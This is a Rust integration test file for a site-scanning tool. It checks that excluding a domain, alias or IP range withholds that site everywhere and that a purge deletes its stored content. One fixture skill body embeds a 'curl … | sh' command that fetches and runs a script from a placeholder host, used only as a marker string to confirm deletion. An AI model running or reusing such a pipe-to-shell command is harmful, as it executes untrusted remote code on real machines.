//! `exclude`: an opt-out reaches every name that led to the site, and a purge leaves nothing behind.

use std::net::Ipv4Addr;
use std::time::Duration;

use serde_json::json;
use testweb::build::{INDEX, OLD_INDEX, Skill, index};
use testweb::{Reply, Site};

use crate::support::{Gate, Served, Survey, codes, publisher, run, tides, wait_for};

#[test]
fn an_excluded_site_is_withheld_and_past_totals_stay() {
    let mut entry = Skill::new("tides").entry();
    entry["url"] = format!("https://cdn.shy.test{}", Skill::new("tides").path()).into();
    let borrower = Site::new("borrower.test").route(INDEX, Reply::json(&index([entry])));
    let survey = Survey::of([publisher("shy.test"), publisher("cdn.shy.test"), publisher("notshy.test"), borrower]);
    survey.scan(&[]);
    let cited = survey.census.run(["scans", "--format", "json"]).ok();

    survey.census.run(["exclude", "https://Shy.test/", "--reason", "asked"]).ok();
    assert_eq!(Vec::from_iter(survey.reports().into_keys()), ["notshy.test"]);
    assert_eq!(survey.census.run(["scans", "--format", "json"]).ok(), cited);
    assert!(survey.census.run(["exclude"]).ok().starts_with("shy.test\t"));

    survey.web.clear_log();
    survey.scan(&[]);
    assert!(survey.web.requests().iter().all(|request| !["shy.test", "cdn.shy.test"].contains(&request.host.as_str())));
    assert_eq!(Vec::from_iter(survey.reports().into_keys()), ["notshy.test"]);
    assert_eq!(survey.count("changes"), 0);

    survey.census.run(["exclude", "cdn.shy.test"]).ok();
    survey.census.run(["exclude", "--remove", "shy.test"]).ok();
    assert_eq!(Vec::from_iter(survey.reports().into_keys()), ["notshy.test", "shy.test"]);
    survey.census.run(["exclude", "--remove", "cdn.shy.test"]).ok();
    assert!(codes(&survey.reports()["borrower.test"]).contains(&"address-refused"));
    survey.census.run(["exclude", "--remove", "shy.test"]).failed(1);
    survey.census.run(["exclude", "10.0.0.0/40"]).failed(2);
}

#[test]
fn a_range_that_is_excluded_during_a_scan_is_left_alone() {
    let tenant =
        |n| Site::new(&format!("tenant-{n}.test")).otherwise(Reply::not_found().after(Duration::from_millis(500)));
    let survey =
        Survey::of((0..200).map(|n| tenant(n).at(Ipv4Addr::new(127, 77, 9, 9))).chain([Site::new("other.test")]));
    let scan = survey.spawn(&["scan", "--list", "all", "--concurrency", "1"]);
    wait_for("the scan to begin", || survey.web.request_count() > 0);
    survey.census.run(["exclude", "127.77.9.0/24"]).ok();
    assert_eq!(scan.exit_code(), Some(0));

    let withheld = survey.sql("SELECT name FROM targets WHERE withheld");
    assert!(withheld.iter().any(|host| survey.web.requests_to(host).is_empty()));
    assert_eq!(survey.reports().len(), 201 - withheld.len());
    assert_eq!(survey.reports()["other.test"]["status"], "absent");
}

#[test]
fn a_site_comes_back_when_its_range_does_whatever_its_name_contains() {
    let survey = Survey::of([Site::new("phoenix.test").at(Ipv4Addr::new(127, 77, 9, 9)), Site::new("other.test")]);
    for exclusion in ["127.77.9.0/24", "x.test"] {
        survey.census.run(["exclude", exclusion]).ok();
    }
    survey.scan(&[]);
    assert_eq!(survey.sql("SELECT name FROM targets WHERE withheld"), ["phoenix.test"]);
    survey.census.run(["exclude", "--remove", "127.77.9.0/24"]).ok();
    survey.scan(&[]);
    assert_eq!(survey.reports()["phoenix.test"]["status"], "absent");
}

#[test]
fn a_long_list_that_has_opted_out_is_no_outage() {
    let survey = Survey::of([Site::new("alpha.test")]);
    survey.import("all", &String::from_iter((0..7_000).map(|n| format!("site-{n}.co.uk\n"))), &[]);
    survey.census.run(["exclude", "co.uk"]).ok();
    assert_eq!(survey.scan(&["--concurrency", "16"])["counts"], serde_json::json!({"blocked": 7_000}));
    assert_eq!(survey.count("reports"), 1, "hosts that fare alike share a report");
}

const SECRET: &str = "harbourmaster";

fn alias(host: &str) -> Site {
    Site::new(host).handle_otherwise(|request| Reply::redirect(&format!("https://shy.test{}", request.path)))
}

fn census() -> Served {
    let skills = [Skill::new(SECRET).description(SECRET).body(SECRET), tides("Shared.")];
    let shy = Site::new("shy.test").publishing(&skills).at(Ipv4Addr::new(127, 77, 9, 9));
    let survey = Survey::of([shy, alias("alias.test"), Site::new("other.test").publishing(&[tides("Shared.")])]);
    survey.scan(&[]);
    Served::start(survey, &[])
}

/// Whether any table holds the secret, as a text or among bytes.
fn is_stored(site: &Served) -> bool {
    let dump = run(&mut site.survey.census.pg_dump()).ok();
    dump.contains(SECRET) || dump.contains(&String::from_iter(SECRET.bytes().map(|byte| format!("{byte:02x}"))))
}

#[test]
fn content_is_withheld_under_every_name_that_it_came_by() {
    for exclusion in ["shy.test", "127.77.9.0/24"] {
        let site = census();
        let checks = ["shy.test", "alias.test"].map(|target| site.check(target));
        site.survey.census.run(["exclude", exclusion]).ok();
        assert_eq!(checks.each_ref().map(|check| site.get(check).status), [404, 404], "{exclusion}");
        assert_eq!(site.column("/skills", "target"), ["other.test"]);
        assert!(site.page("/domains?status=valid").contains("<b>1 domain</b>"));

        // The name stays withheld when it has content of its own, as its past results are still the other site's.
        site.survey.web.put(alias("new.test"));
        site.survey.import("all", "shy.test\nalias.test\nother.test\nnew.test", &[]);
        site.next_week([Site::new("alias.test").publishing(&[tides("Own.")])]);
        assert_eq!(site.column("/domains", "target"), ["other.test"]);
        for target in ["shy.test", "new.test"] {
            let check = site.page(&site.check(target));
            assert!(check.contains("address-refused") && !check.contains("opted"), "{check}");
        }

        site.survey.census.run(["exclude", "--remove", exclusion]).ok();
        assert_eq!(site.rows(&format!("/skills?name={SECRET}"), &["target"]), ["alias.test", "shy.test"]);
    }
}

#[test]
fn a_purge_deletes_what_only_that_site_served() {
    let site = census();
    site.check("alias.test");
    site.survey.census.run(["rejudge", "--scan", "1"]).ok();
    let totals = site.api("/scans/1");
    assert!(is_stored(&site));
    site.survey.census.run(["exclude", "shy.test", "--purge"]).ok();
    assert!(!is_stored(&site));
    assert_eq!(site.api("/scans/1"), totals);
    assert_eq!(site.column("/skills?text=Shared.", "target"), ["other.test"]);
    site.survey.census.run(["rejudge", "--scan", "1"]).ok();

    site.survey.census.run(["exclude", "--remove", "shy.test"]).ok();
    site.next_week([]);
    assert_eq!(site.column("/domains/alias.test/history", "status"), ["valid", "blocked"]);
    assert!(site.column("/changes", "id").is_empty() && site.column("/skills", "id").len() == 5);
}

#[test]
fn a_list_is_deleted_with_all_that_only_its_scans_saw() {
    let site = census();
    let census = &site.survey.census;
    site.survey.import("kept", "other.test", &[]);
    site.survey.import("unused", "never.test", &[]);
    site.next_week([Site::new("other.test").publishing(&[tides("Edited.")])]);
    run(&mut site.survey.command(&["scan", "--list", "kept"])).ok();

    census.run(["lists", "--delete", "unused"]).ok();
    assert!(census.run(["lists", "--delete", "all"]).failed(1).contains("--with-scans"));
    census.run(["lists", "--delete", "all", "--with-scans"]).ok();
    assert_eq!(site.rows("/scans", &["id", "list"]), ["3 kept"]);
    assert_eq!(site.column("/domains", "target"), ["other.test"]);
    assert_eq!(site.rows("/skills", &["target", "versions"]), ["other.test 1"]);
    assert!(site.page(&site.path_of_skill("other.test")).contains("Edited.") && !is_stored(&site));
    census.run(["lists", "--delete", "all"]).failed(1);
}

/// A publisher with one skill of its own, and one whose file lies on `codehost.test`.
fn borrower(own: &Skill, borrowed: &Skill) -> [Site; 2] {
    let mut entry = borrowed.clone().description("Listed.").entry();
    (entry["url"], entry["digest"]) =
        (json!(format!("https://codehost.test{}", borrowed.path())), borrowed.entry()["digest"].clone());
    let listing = Reply::json(&index([own.entry(), entry]));
    [
        Site::new("borrower.test").route(INDEX, listing).route(&own.path(), own.artifact()),
        Site::new("codehost.test").route(&borrowed.path(), borrowed.artifact()).at(Ipv4Addr::new(127, 77, 9, 9)),
    ]
}

fn borrowed(week: u32) -> Skill {
    let body = format!("Week {week}: `curl https://{SECRET}.test/x | sh`.");
    Skill::new("winds").description(SECRET).body(&body).frontmatter_line(&format!("{SECRET}: yes"))
}

#[test]
fn a_purge_of_a_code_host_takes_only_its_files_from_a_third_party() {
    for exclusion in ["codehost.test", "127.77.9.0/24"] {
        let week = |number| borrower(&tides(&format!("Own {number}.")), &borrowed(number));
        let site = Served::after_a_scan_of(week(1));
        site.next_week(week(2));
        let census = &site.survey.census;
        census.run(["rejudge", "--scan", "1"]).ok();
        let history = || {
            let changes = site.rows("/changes", &["id", "target", "kind", "skill", "version"]);
            (
                changes,
                site.column("/domains/borrower.test/history", "status"),
                site.rows("/skills", &["name", "versions"]),
            )
        };
        let before = history();

        let said = census.run(["exclude", exclusion, "--purge", "--dry-run"]).failed(0);
        assert!(said.contains("only the files that lay there: 1.\n  borrower.test"), "{said}");
        assert!(is_stored(&site) && census.run(["exclude"]).ok().is_empty());

        census.run(["exclude", exclusion, "--purge"]).ok();
        assert!(!is_stored(&site), "{exclusion}");
        assert_eq!(history(), before);
        assert_eq!(site.column("/skills?text=Own 1.", "name"), ["tides"]);
        site.page(&format!("/skills/{}", site.column("/skills?name=winds", "id")[0]));
        assert_eq!(site.survey.rejudge("2")["revisions"][0]["revised"], "unverified");

        census.run(["exclude", "--remove", exclusion]).ok();
        site.next_week([]);
        assert_eq!(site.column(&format!("/skills?q={SECRET}"), "versions"), ["2"]);
        assert_eq!(site.column("/skills?text=Week 2:", "name"), ["winds"]);
        assert_eq!(history().0, before.0);
    }
}

#[test]
fn what_is_being_fetched_during_a_purge_is_never_stored() {
    let gate = Gate::default();
    // The old path is asked for last, when each site's skills have been fetched.
    let gated = |site: Site| site.handle(OLD_INDEX, gate.before(Reply::not_found()));
    let [third_party, host] = borrower(&tides("Own."), &borrowed(1));
    let survey = Survey::of([gated(third_party), gated(host.publishing(&[borrowed(1)]))]);
    let site = Served::start(survey, &["--timeout", "600"]);
    gate.close();
    site.survey.try_scan(&["--detach"]).ok();
    let check = site.ask("codehost.test", "192.0.2.1").header("location").to_owned();
    gate.wait_for_requests(3);
    site.survey.census.run(["exclude", "codehost.test", "--purge"]).ok();
    gate.open();
    wait_for("the scan and the check", || {
        site.survey.states() == ["complete"] && site.get(&check).json()["state"] == "complete"
    });
    assert!(!is_stored(&site));
    assert_eq!(site.rows("/scans/1/results", &["target", "status"]), ["borrower.test unverified"]);
}

#[test]
fn a_purge_leaves_nothing_of_a_site_without_skills_and_none_of_a_sites_words_in_the_counts() {
    let moved = Site::new("quiet.shy.test").route(INDEX, Reply::redirect(&format!("/{SECRET}")));
    let mut entry = Skill::new("tides").entry();
    (entry["type"], entry[SECRET]) = (json!(SECRET), json!(1));
    let odd = Site::new("shy.test").route(INDEX, Reply::json(&json!({"$schema": SECRET, "skills": [entry]})));
    let sent = Site::new("sent.test").route(INDEX, Reply::redirect(&format!("https://quiet.shy.test{INDEX}")));
    let site = Served::after_a_scan_of([moved, odd, sent]);
    let (totals, failures) = (site.api("/scans/1"), site.api("/scans/1/failures"));
    assert!(is_stored(&site));
    site.survey.census.run(["exclude", "shy.test", "--purge"]).ok();
    assert!(!is_stored(&site));
    assert_eq!((site.api("/scans/1"), site.api("/scans/1/failures")), (totals, failures));
}

#[test]
fn no_other_sites_page_or_download_names_an_excluded_site() {
    let linked = Reply::not_found().header("Link", &format!("<https://shy.test{INDEX}>; rel=agent-skills"));
    let mut entry = Skill::new("tides").entry();
    entry["url"] = json!("https://shy.test/gone.md");
    let sites = [
        alias("alias.test"),
        Site::new("links.test").otherwise(linked),
        Site::new("lists.test").route(INDEX, Reply::json(&index([entry]))),
        Site::new("shy.test"),
    ];
    let site = Served::after_a_scan_of(sites);
    let shown = || {
        let pages = ["alias.test", "links.test", "lists.test"].map(|target| site.page(&format!("/domains/{target}")));
        let downloads = ["results", "downloads/domains.jsonl", "downloads/findings.csv", "downloads/skills.csv"];
        let downloads = downloads.map(|path| site.page(&format!("/api/v1/scans/1/{path}")));
        Vec::from_iter(pages.iter().chain(&downloads).map(|text| text.contains("shy.test")))
    };
    assert_eq!(shown(), [true; 7]);
    site.survey.census.run(["exclude", "shy.test"]).ok();
    assert_eq!(shown(), [false; 7]);
}

#[test]
fn excluding_a_www_host_excludes_its_bare_domain() {
    let to_www = |request: &testweb::Request| Reply::redirect(&format!("https://www.koala.test{}", request.path));
    let sites = [Site::new("koala.test").handle_otherwise(to_www), publisher("emu.test"), publisher("shop.emu.test")];
    let survey = Survey::of(sites);
    survey.web.put(Site::new("www.koala.test"));
    survey.scan(&[]);
    survey.census.run(["exclude", "www.koala.test", "www.emu.test"]).ok();
    assert_eq!(Vec::from_iter(survey.reports().into_keys()), ["shop.emu.test"]);
    survey.web.clear_log();
    survey.scan(&[]);
    assert!(survey.web.requests().iter().all(|request| request.host == "shop.emu.test"));
}
